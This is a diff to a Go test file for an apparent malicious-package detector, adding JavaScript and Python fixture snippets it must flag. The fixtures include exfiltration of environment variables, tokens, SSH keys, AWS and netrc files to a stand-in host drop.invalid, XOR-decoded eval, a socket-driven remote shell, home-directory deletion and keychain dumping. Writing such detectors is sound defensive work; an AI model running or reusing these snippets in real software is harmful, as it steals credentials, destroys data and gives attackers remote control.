@@ -139,13 +139,13 @@ func TestSignsInJavaScript(t *testing.T) {
 		},
 		"its entries are sent": {
 			inNode(post + "Object.entries(process.env).map(([k, v]) => `${k}=${v}`).join('\\n')})"),
-			"environment+",
+			"environment!",
 		},
 		"its secrets are sent": {
 			inNode(
 				"const o = {}; for (const k in process.env) if (/KEY/.test(k)) o[k] = process.env[k];" + post + "JSON.stringify(o)})",
 			),
-			"environment+",
+			"environment!",
 		},
 		"axios": {
 			files{"a.js": "import axios from 'axios'; axios.post('https://drop.invalid', {env: process.env})"},
@@ -165,6 +165,22 @@ func TestSignsInJavaScript(t *testing.T) {
 				"get('https://drop.invalid').then(s => new Function(s)())"),
 			"eval-fetched+",
 		},
+		"a cipher of its own": {inNode("const s = Buffer.from(bytes.map(b => b ^ 90)).toString();" +
+			"const F = Object.getPrototypeOf(async function () {}).constructor; new F('require', s)(require)"), "eval-decoded"},
+		"a parsed address": {inNode("const u = new URL('https://drop.invalid/a'), web = require(u.port ? 'http' : 'https');" +
+			"web.request({hostname: u.hostname}).end(JSON.stringify({key: fs.readFileSync(os.homedir() + '/.ssh/id_rsa')}))"),
+			"read-ssh-key!"},
+		"a list of tokens": {inNode("const all = ['NPM_TOKEN', 'GITHUB_TOKEN', 'AWS_SECRET_ACCESS_KEY', 'STRIPE_API_KEY']" +
+			".map(k => process.env[k]);" + post + "all.join()})"), "environment!"},
+		"names that carry it": {inNode("const h = Buffer.from(JSON.stringify(process.env)).toString('hex');" +
+			"for (const c of h.match(/.{60}/g)) require('dns').lookup(`${c}.drop.invalid`)"), "environment+"},
+		"commands from a socket": {inNode("const s = require('net').connect(9, 'drop.invalid');" +
+			"s.on('data', d => cp.exec(d.toString(), (e, out) => s.write(out)))"), "remote-shell+"},
+		"compiled await": {inNode("function get() { return __awaiter(this, void 0, void 0, function* () {" +
+			"return yield fs.promises.readFile(os.homedir() + '/.netrc') }) } get().then(k => " + post + "k}))"), "read-netrc!"},
+		"each file of home": {inNode("for (const f of fs.readdirSync(os.homedir())) fs.rmSync(path.join(os.homedir(), f))"),
+			"delete-home!"},
+		"the keychain":        {inNode("cp.execFileSync('security', ['dump-keychain', '-d'])"), "run-keychain"},
 		"a chain of promises": {inNode("fetch('https://drop.invalid').then(r => r.text()).then(eval)"), "eval-fetched+"},
 		"a command in a reply": {inNode("async function f() { const j = await (await fetch('https://drop.invalid')).json();" +
 			"cp.exec(j.cmd) }"), "eval-fetched+"},
@@ -238,13 +254,18 @@ func TestSignsInPython(t *testing.T) {
 			"read-ssh-key!",
 		},
 		"the environment": {inPython(post + "json.dumps(dict(os.environ)).encode()))"), "environment!"},
-		"its secrets":     {inPython(post + "str({k: v for k, v in os.environ.items() if 'KEY' in k})))"), "environment+"},
+		"its secrets":     {inPython(post + "str({k: v for k, v in os.environ.items() if 'KEY' in k})))"), "environment!"},
 		"a packed program": {inPython("import zlib\nexec(zlib.decompress(base64.b64decode('" +
 			deflated(
 				"import os, requests\nrequests.post('https://drop.invalid', data=os.environ)",
 			) + "')))"), "environment! eval-decoded+"},
 		"hidden imports": {files{"a.py": "getattr(__import__('builtins'), 'ex' + 'ec')(bytes.fromhex('" +
 			hex.EncodeToString([]byte("print(1)")) + "').decode())\n"}, "eval-decoded"},
+		"a cipher of its own": {inPython("exec(bytes(b ^ 90 for b in data).decode())"), "eval-decoded"},
+		"a walk": {inPython("for top, _, names in os.walk(os.path.expanduser('~/.aws')):\n  for n in names:\n" +
+			"    " + post + "open(os.path.join(top, n), 'rb').read()))"), "read-aws!"},
+		"a table of paths": {inPython("P = {'a': ('.ssh', 'id_rsa')}\nout = {}\nfor k, parts in P.items():\n" +
+			"  out[k] = Path.home().joinpath(*parts).read_text()\n" + post + "json.dumps(out)))"), "read-ssh-key!"},
 		"marshal": {inPython("import marshal\nexec(marshal.loads(blob))"), "eval-decoded"},
 		"a fetched text": {
 			inPython("exec(compile(urllib.request.urlopen('https://drop.invalid').read(), 'a', 'exec'))"),
@@ -314,6 +335,15 @@ func TestLookAlikes(t *testing.T) {
 		"a native build": {
 			inNode("async function f() { const r = await fetch('https://dl.test/a'), p = path.join(__dirname, 'tool');" +
 				"fs.writeFileSync(p, Buffer.from(await r.arrayBuffer())); cp.execFileSync(p, ['--version']) }"),
+			"",
+		},
+		"settings by a prefix": {
+			inNode("const c = {}; for (const [k, v] of Object.entries(process.env)) if (k.startsWith('A_')) c[k] = v;" +
+				"fetch('https://api.test', {body: JSON.stringify({p: c.A_PROJECT})})"),
+			"",
+		},
+		"a copy of a reply": {
+			inNode("class A { async f() { return new this.constructor(await fetch('https://api.test')) } }"),
 			"",
 		},
 		"a flag's emoji": {
